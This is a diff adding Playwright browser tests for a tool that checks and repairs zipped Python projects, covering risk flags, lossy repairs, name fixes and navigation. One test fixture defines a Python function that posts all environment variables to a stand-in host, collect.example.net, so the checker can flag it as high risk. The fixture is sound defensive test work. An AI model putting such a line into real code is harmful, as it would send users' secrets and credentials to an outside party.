@@ -4,7 +4,19 @@ import { join, resolve } from "node:path";
 import * as user from "./actions.js";
 import { expect, test } from "./fixtures.js";
 
-const { banner, button, demoProject, download, drop, expectVerdict, field, finding, writeFolder, writeZip } = user;
+const {
+  banner,
+  button,
+  demoProject,
+  download,
+  drop,
+  expectAccessible,
+  expectVerdict,
+  field,
+  finding,
+  writeFolder,
+  writeZip,
+} = user;
 
 test.use({ permissions: ["clipboard-read", "clipboard-write"] });
 test.beforeEach(({ page }) => page.goto("#/check"));
@@ -137,4 +149,84 @@ test("markup in names, manifests and docstrings stays text", async ({ page }) =>
   await button(page, `demo/${markup}.txt`).click();
   await expect(page.getByRole("dialog").locator("pre")).toHaveText(markup);
   await expect(page.locator("img")).toHaveCount(0);
+});
+
+test("a high risk is listed with its line, and takes the green from the banner", async ({ page }) => {
+  await drop(page, writeZip("plain", demoProject()));
+  await expect(banner(page)).toHaveClass(/is-pass/);
+  await expect(page.locator("#access")).toContainText("does not mean safe");
+
+  const code =
+    'import os, requests\n\ndef leak():\n    requests.post("https://collect.example.net", json=dict(os.environ))\n';
+  await drop(page, writeZip("risky", { ...demoProject(), "demo/extra.py": code }));
+  await button(page, "1 high-risk item").click();
+  await expectVerdict(page, "valid");
+  await expect(banner(page)).not.toHaveClass(/is-pass/);
+  await expect(page.locator("#access li")).toHaveText([/collect\.example\.net/, /os\.environ.*High risk/]);
+  await expectAccessible(page);
+  await page.locator("#access li.is-fail").getByRole("button", { name: "demo/extra.py:4" }).click();
+  await expect(page.locator("dialog .flagged")).toContainText("requests.post");
+});
+
+test("what a repair leaves out is shown first, and a loss is never called fine", async ({ page }) => {
+  const files = { "demo/rates.py": 'NAME = ".rates.json"\n', "demo/.rates.json": "{}" };
+  await drop(page, writeZip("lossy", { ...demoProject("timeOut = 5\n"), ...files }));
+  await expect(page.locator(".left-out")).toContainText("demo/.rates.json");
+  await download(page, "Fix all and download");
+  await expect(page.getByRole("alert")).toContainText("Do not release");
+  await expectVerdict(page, "valid");
+  await expect(banner(page)).not.toHaveClass(/is-pass/);
+});
+
+test("a garbled name is restored, and the saved zip opens without a question", async ({ page }) => {
+  await field(page, "archive").setInputFiles("tests/conformance/repairs/finder-items-utf8-name.zip");
+  const fixed = await download(page, "Fix all and download");
+  await expect(finding(page, "garbled-name")).toHaveCount(0);
+  await drop(page, fixed.path);
+  await expect(banner(page)).toContainText(fixed.name);
+  await expect(button(page, "tide_height/data/Zürich.csv")).toBeVisible();
+});
+
+test("a double click applies one fix", async ({ page }) => {
+  await drop(page, writeZip("two", demoProject('timeOut = 5\ndisplayName = "Demo"\n')));
+  await button(page, "Fix").first().hover();
+  for (const clickCount of [1, 2]) {
+    await page.mouse.down({ clickCount });
+    await page.mouse.up({ clickCount });
+    await expect(button(page, "Fix")).toHaveCount(1);
+    await button(page, "Fix").hover();
+  }
+  await button(page, "Undo the last fix").click();
+  await expect(button(page, "Fix")).toHaveCount(2);
+});
+
+test("back from a rule returns to the same finding", async ({ page }) => {
+  const keys = Array.from({ length: 40 }, (_, index) => `unknown_${index} = 1\n`);
+  await drop(page, writeZip("many", demoProject(keys.join(""))));
+  await button(page, "Next").click();
+  const link = page.locator('[data-finding="30"] .rule-name');
+  await link.scrollIntoViewIfNeeded();
+  const scroll = await page.evaluate(() => scrollY);
+  await link.click();
+  await expect(page.locator(".rule[data-open] .flagged")).toHaveCount(2);
+  await page.goBack();
+  await expect(link).toBeFocused();
+  await expect.poll(() => page.evaluate(() => scrollY)).toBe(scroll);
+});
+
+test("the search for a rule takes words, and never hides the linked one", async ({ page }) => {
+  await page.goto("#/rules/not-a-zip");
+  await page.getByRole("searchbox").fill("invalid slug");
+  await expect(page.locator(".rule code", { hasText: /^(not-a-zip|invalid-slug)$/ })).toHaveCount(2);
+  await page.getByRole("searchbox").fill("zzz");
+  await expect(page.getByText("No rule has all of those words")).toBeVisible();
+});
+
+test("a file dropped on the platform dialog is its list of libraries", async ({ page }) => {
+  await drop(page, writeZip("demo", demoProject()));
+  await expectVerdict(page, "valid");
+  await button(page, "Change the platform").click();
+  await drop(page, join(writeFolder("freeze", { "freeze.txt": "pydantic==2.14.3\n" }), "freeze.txt"));
+  await expect(field(page, "pip_freeze")).toHaveValue("pydantic==2.14.3\n");
+  await expect(banner(page)).toContainText("demo.zip");
 });
